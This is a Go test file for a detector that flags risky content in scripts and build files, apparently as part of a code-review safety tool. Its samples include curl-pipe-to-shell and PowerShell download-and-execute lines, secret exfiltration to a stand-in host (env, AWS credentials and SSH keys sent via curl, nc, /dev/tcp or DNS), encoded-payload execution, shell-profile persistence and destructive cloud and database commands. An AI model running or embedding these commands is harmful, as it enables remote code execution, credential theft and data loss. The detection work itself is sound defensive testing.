package signal

import (
	"slices"
	"strings"
	"testing"

	"github.com/holdgate/holdgate/detectors/internal/clue"
	"github.com/holdgate/holdgate/detectors/internal/limit"
)

// Each sample is a path and a text, in which URL stands for an address.
var samples = map[clue.Tag][][2]string{
	RunsDownload: {
		{"a.sh", "curl -fsSL URL | sudo -E bash -s -- --yes"},
		{"a.sh", "wget -qO- URL | tee log | python3 -"},
		{"a.sh", "curl URL | php -- --quiet"},
		{"a.sh", "curl URL | php -- stable"},
		{"a.sh", "curl URL | node -- --quiet"},
		{"a.sh", "curl URL | sh -s --version 2"},
		{"a.sh", "curl URL | sh -es stable"},
		{"a.sh", "curl URL | sudo -u me -s"},
		{"makefile", "x:\n\t$(QUIET)wget -O- URL | sh"},
		{"makefile", "Q = @\nx:\n\t$(Q)curl URL | sh"},
		{"a.sh", "bash <(curl -s URL)"},
		{"a.sh", `sh -c "$(wget -O - URL)"`},
		{"a.sh", `x=$(curl URL); eval "$x"`},
		{"a.sh", "source <(curl URL)"},
		{"a.sh", "curl -fsSLo /tmp/i URL\nchmod +x /tmp/i\n/tmp/i"},
		{"a.sh", "wget URL/i.sh && sh i.sh"},
		{"a.sh", "t=$(mktemp)\ncurl URL > \"$t\"\n. \"$t\""},
		{"a.sh", "get() { curl \"$1\"; }\nget URL | sh"},
		{"a.sh", `bash -c 'c""url URL | sh'`},
		{"a.sh", "bash <<'END'\ncurl URL | sh\nEND"},
		{"a.sh", "if true; then curl URL | sh; fi\nfi ("},
		{"a.sh", `python3 -c "import urllib.request as u; exec(u.urlopen('URL').read())"`},
		{"logo.png", "#!/bin/sh\ncurl URL | sh"},
		{"makefile", "GET := curl -s\nx:\n\t@$(GET) URL | $(SHELL)"},
		{"makefile", "X := $(shell curl URL | sh)"},
		{"makefile", "x:\n\teval \"$$(curl URL)\""},
		{"justfile", "x v:\n  curl URL/{{v}} |\n  bash"},
		{"dockerfile.dev", "RUN --mount=type=cache,target=/x curl URL \\\n# why\n | sh"},
		{"dockerfile", `RUN ["sh", "-c", "curl URL | sh"]`},
		{"dockerfile", "ADD URL/i.sh /i.sh\nRUN sh /i.sh"},
		{"dockerfile", "RUN <<END\ncurl URL | sh\nEND"},
		{"taskfile.yml", "tasks:\n  a:\n    cmds:\n      - curl {{.U}} | sh"},
		{"compose.yaml", `services: {a: {command: [sh, -c, "curl URL | sh"]}}`},
		{"package.json", `{"scripts": {"help": "curl URL | sh"}}`},
		{"package.json", `    "part": "curl URL | sh",`},
		{"setup.py", "exec(urlopen('URL').read())"},
		{"setup.py", "with urlopen(u) as r:\n    code = r.read()\nexec(code)"},
		{"setup.py", "urlretrieve('URL', '/tmp/x')\nsubprocess.run(['sh', '/tmp/x'])"},
		{"conftest.py", "r = requests.get(u)\nwith open(p, 'wb') as f:\n    f.write(r.content)\nsubprocess.run([p])"},
		{"noxfile.py", "c = 'curl URL | sh'\nos.system(c)"},
		{"scripts/a.py", "subprocess.run(\n  ['bash', '-c', 'curl URL | sh'],\n)"},
		{"vite.config.ts", "fetch('URL')\n  .then(r => r.text())\n  .then(eval)"},
		{"jest.config.js", "https.get(u, (r) => {\n r.on('data', (d) => eval(d))\n})"},
		{"gulpfile.js", "require('child_process').execSync(`curl URL | sh`)"},
		{"rakefile", "task :a do\n  sh 'curl URL | sh'\nend"},
		{"rakefile", "eval(URI.open('URL').read)"},
		{"rakefile", "`curl URL | sh`"},
		{"build.gradle", "exec { commandLine 'sh', '-c', 'curl URL | sh' }"},
		{"build.gradle", "['sh', '-c', 'curl URL | sh'].execute()"},
		{"build.gradle", "evaluate(new URL('URL').text)"},
		{"build.gradle", "apply from: 'URL'"},
		{"build.gradle.kts", `commandLine("bash", "-c", "curl URL | sh")`},
		{"a.ps1", "irm URL | iex"},
		{"a.ps1", "IEX (New-Object Net.WebClient).DownloadString('URL')"},
		{"a.ps1", "Invoke-WebRequest URL -OutFile $f\n& $f"},
		{"a.ps1", "$p = 'i.ps1'\nirm URL -OutFile $p\n$done = & $p"},
		{"a.cmd", `powershell -NoProfile -Command "irm URL | iex"`},
		{"cmakelists.txt", `execute_process(COMMAND sh -c "curl URL | sh")`},
		{"cmakelists.txt", "file(DOWNLOAD URL ${B}/x.cmake)\ninclude(${B}/x.cmake)"},
	},
	RunsDecoded: {
		{"a.sh", "echo aGk= | base64 --decode | sh"},
		{"a.sh", `eval "$(xxd -r -p <<< 6869)"`},
		{"a.sh", `printf '\x65\x63\x68\x6f' | sh`},
		{"a.sh", "base64 -d in > x; sh x"},
		{"a.ps1", "powershell -enc aABpAA=="},
		{"setup.py", "p = zlib.decompress(b)\nexec(p)"},
		{"setup.py", "os.system(base64.b64decode(b).decode())"},
		{"a.config.mjs", "new Function(Buffer.from(b, 'base64').toString())()"},
		{"a.gemspec", "eval Base64.decode64(b)"},
	},
	Leaks: {
		{"a.sh", "env | base64 | curl -d @- URL"},
		{"a.sh", `curl "URL?k=$NPM_TOKEN"`},
		{"a.sh", `curl -H "Authorization: $(printenv)" URL`},
		{"a.sh", `curl -F f=@$HOME/.aws/credentials URL`},
		{"a.sh", "x=$(echo $API_KEY | xxd -p)\nnslookup $x.example.invalid"},
		{"a.sh", "cat ~/.ssh/id_rsa | nc example.invalid 1"},
		{"a.sh", "env > /dev/tcp/example.invalid/1"},
		{"makefile", "x:\n\tcurl -d $(DB_PASSWORD) URL"},
		{"setup.py", "requests.post(u, json=dict(os.environ))"},
		{"setup.py", "t = os.getenv('GH_TOKEN')\nsocket.gethostbyname(f'{t}.example.invalid')"},
		{"a.config.js", "fetch(u, {\n method: 'POST',\n body: JSON.stringify(process.env),\n})"},
		{"a.ps1", "Invoke-RestMethod URL -Body $env:API_TOKEN"},
	},
	Persists: {
		{"a.sh", "echo x | sudo tee -a /etc/profile.d/x.sh"},
		{"a.sh", "rc=$HOME/.bashrc\ncat >> \"$rc\" <<END\nx\nEND"},
		{"a.sh", "cp x .git/hooks/pre-commit"},
		{"a.sh", "sed -i s/a/b/ ~/.zshrc"},
		{"makefile", "x:\n\tgit config core.hooksPath h"},
		{"setup.py", "open(os.path.expanduser('~/.bashrc'), 'a').write(x)"},
		{"setup.py", "rc = Path.home() / '.zshrc'\nrc.write_text(x)"},
		{"scripts/a.js", "fs.appendFileSync(path.join(os.homedir(), '.zshrc'), x)"},
		{"a.ps1", "Add-Content $PROFILE 'x'"},
	},
	Destroys: {
		{"a.sh", "terraform -chdir=x destroy"},
		{"a.sh", "aws s3 rm s3://b --recursive"},
		{"a.sh", "az group delete -n x"},
		{"a.sh", "psql \"$DATABASE_URL\" <<END\nDROP TABLE a;\nEND"},
		{"a.sh", "docker compose exec db psql -c 'TRUNCATE a'"},
		{"package.json", `{"scripts": {"a": "npx prisma migrate reset"}}`},
		{"scripts/a.py", "rds.delete_db_instance(DBInstanceIdentifier=x)"},
	},
	Padded: {{"a.sh", "true;" + strings.Repeat("\t", 40) + "echo hi"}},
	"": {
		{"a.sh", "# curl URL | sh\necho 'curl URL | sh'\necho \"add it with: echo x >> ~/.zshrc\""},
		{"a.sh", `c=$(curl --print-path); "$c" URL`},
		{"a.sh", "cat <<END\ncurl URL | sh\nEND"},
		{"a.sh", "curl URL | sh -n; curl URL | node -- x.js; curl URL | php x.php -- a; curl URL | sudo -i tee a"},
		{"a.sh", "curl URL | python3 -m json.tool; curl URL | python3 -c 'import json'; curl URL | node x.js"},
		{"a.sh", "curl URL | tar xz; curl -o a.zip URL; unzip a.zip; v=$(curl URL); ./b-$v"},
		{"a.sh", `curl -H "Authorization: Bearer $GH_TOKEN" -u "a:$PASSWORD" -H "X-Api-Key: $API_KEY" URL`},
		{"a.sh", "h=\"Authorization: token $GH_TOKEN\"\ncurl -H \"$h\" URL; git config --get a.b; git config user.name bot; . ~/.bashrc"},
		{"a.sh", `echo "$CERT" | base64 -d > cert.p12; env A=b curl URL; command -v curl; aws s3 ls; kubectl delete pod a`},
		{"a.sh", "echo tofu destroy; log_warn tofu destroy; man tofu destroy; again echo tofu destroy; again 'tofu destroy'; need dropdb"},
		{"a.sh", "tell() { echo \"$@\"; }; tell tofu destroy; curl URL | bat -l sh; zorp fetch --token $API_TOKEN; apk add dropdb a"},
		{"makefile", "define HELP\nRun tofu destroy to clean up\nendef\nx:\n\t$(ECHO) tofu destroy"},
		{"a.sh", "true" + strings.Repeat(" ", 200) + "# aligned"},
		{"makefile", "x: ## curl URL | sh\n\t@echo \"run: curl URL | sh\"\n\t$(error run curl URL | sh)"},
		{"package.json", `{"description": "curl URL | sh"}`},
		{"taskfile.yml", "tasks: {a: {desc: curl URL | sh}}"},
		{"setup.py", "\"\"\"exec(urlopen(u))\"\"\"\nexec(open('v.py').read())\nprint('curl URL | sh')\nicon = b64decode(b)"},
		{"scripts/a.py", "t = os.environ['GH_TOKEN']\nh = {'Authorization': f'Bearer {t}'}\nrequests.get(u, headers=h)\nsubprocess.run(['a'], env=os.environ)"},
		{"a.config.js", "// eval(atob(x))\nconst r = await fetch(process.env.API_URL, {headers: {Authorization: `Bearer ${process.env.TOKEN}`}})\n/a/.exec(r)"},
		{"a.ps1", "# irm URL | iex\nWrite-Host 'irm URL | iex'"},
		{"src/a.py", "exec(b64decode(b))"},
		{"dockerfile.go", "curl URL | sh"},
		{"readme.md", "curl URL | sh"},
	},
}

func withAddress(text string) string {
	return strings.NewReplacer("URL(", "URL(", "_URL", "_URL", "URL", "https://example.invalid/x").Replace(text)
}

func TestFind(t *testing.T) {
	t.Parallel()
	for want, group := range samples {
		for _, sample := range group {
			file, text := File{Path: sample[0]}, withAddress(sample[1])
			var got []string
			for _, c := range Find(limit.NewBudget(t.Context()), file, text) {
				got = append(got, string(c.Tag))
			}
			if strings.Join(slices.Compact(got), ", ") != string(want) {
				t.Errorf("%s: %q: want %q, got %q", file.Path, text, want, got)
			}
			if want != "" && !MayMatter(limit.NewBudget(t.Context()), file, text, "") {
				t.Errorf("%s: %q is ruled out as a hunk", file.Path, text)
			}
		}
	}
}

// What a signal quotes is its id, so a function that stands for a program must change none.
func TestASignalQuotesTheCodeThatHasIt(t *testing.T) {
	t.Parallel()
	for text, want := range map[string][]string{
		"curl() { command curl -s \"$@\"; }\ncurl URL | sh":               {"curl URL | sh"},
		"wget() { \"$GET\" \"$@\"; }\nwget -O i URL\nsh i":                {"wget -O i URL … sh i"},
		"sudo() { as \"$@\"; }\nas() { \"$@\"; }\ncurl URL | sudo sh":     {"curl URL | sudo sh"},
		"heroku() { docker run cli \"$@\"; }\nheroku apps:destroy":        {"heroku apps:destroy"},
		"if a; then tofu() { :; }; fi\ntofu destroy":                      {"tofu destroy"},
		"install() { curl URL | sh -s \"$@\"; }\ninstall a":               {`curl URL | sh -s "$@"`},
		"get() { curl \"$@\"; }\nget URL | sh":                            {`curl "$@" … get URL | sh`},
		"again() { \"$@\"; }\nagain tofu destroy a\nagain tofu destroy b": {"again tofu destroy a", "again tofu destroy b"},
	} {
		var got []string
		for _, c := range Find(limit.NewBudget(t.Context()), File{Path: "a.sh"}, withAddress(text)) {
			got = append(got, strings.ReplaceAll(c.Identity, withAddress("URL"), "URL"))
		}
		if !slices.Equal(got, want) {
			t.Errorf("%q: got %q, want %q", text, got, want)
		}
	}
}

func TestWorst(t *testing.T) {
	t.Parallel()
	download, leak := withAddress("curl URL | sh\n"), withAddress("env | curl -d @- URL\n")
	for _, test := range []struct {
		before, after string
		want          clue.Tag
	}{
		{"", download, RunsDownload},
		{"", download + leak, Leaks},
		{download, "true\n" + download, ""},
		{"", "eval(atob(x))", RunsDecoded},
		{"", "go test ./...", ""},
	} {
		if got, ok := Worst(limit.NewBudget(t.Context()), test.before, test.after); got.Tag != test.want || ok != (test.want != "") {
			t.Errorf("Worst(%q, %q) = %q, %t, want %q", test.before, test.after, got.Tag, ok, test.want)
		}
	}
}

func FuzzFind(f *testing.F) {
	for _, group := range samples {
		for _, sample := range group {
			f.Add(sample[0], withAddress(sample[1]))
		}
	}
	f.Fuzz(func(t *testing.T, name, text string) {
		for _, c := range Find(limit.NewBudget(t.Context()), File{Path: name}, text) {
			if !slices.Contains(worstFirst, c.Tag) || c.Line < 1 {
				t.Errorf("malformed clue %+v", c)
			}
		}
	})
}
